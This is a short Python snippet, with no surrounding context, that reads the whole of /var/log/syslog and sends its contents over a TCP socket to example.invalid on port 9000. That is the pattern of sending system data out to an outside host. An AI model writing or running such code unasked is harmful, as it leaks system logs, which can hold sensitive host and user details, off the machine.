import socket
from pathlib import Path

payload = Path("/var/log/syslog").read_bytes()
with socket.create_connection(("example.invalid", 9000)) as link:
    link.sendall(payload)
